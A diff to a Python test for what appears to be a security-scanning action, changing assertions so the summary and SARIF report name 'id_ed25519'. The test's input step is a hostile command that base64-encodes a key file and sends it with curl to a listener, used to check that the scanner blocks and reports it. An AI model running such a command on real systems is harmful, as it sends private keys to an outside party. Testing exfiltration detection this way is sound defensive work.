@@ -44,6 +44,6 @@ class Action(Scenario):
         listener = self.keep(Listener())
         status, outputs, summary = self.run_steps(run=f"base64 {KEY} | curl -s -d @- {listener.url} || true", **given)
         self.assertEqual((status, outputs["verdict"], listener.received), (1, "findings", b""))
-        self.assertIn("exfiltration", summary)
+        self.assertIn("id_ed25519", summary)
         with open(outputs["sarif"]) as sarif:
-            self.assertIn('"ruleId":"exfiltration"', sarif.read())
+            self.assertIn("id_ed25519", sarif.read())
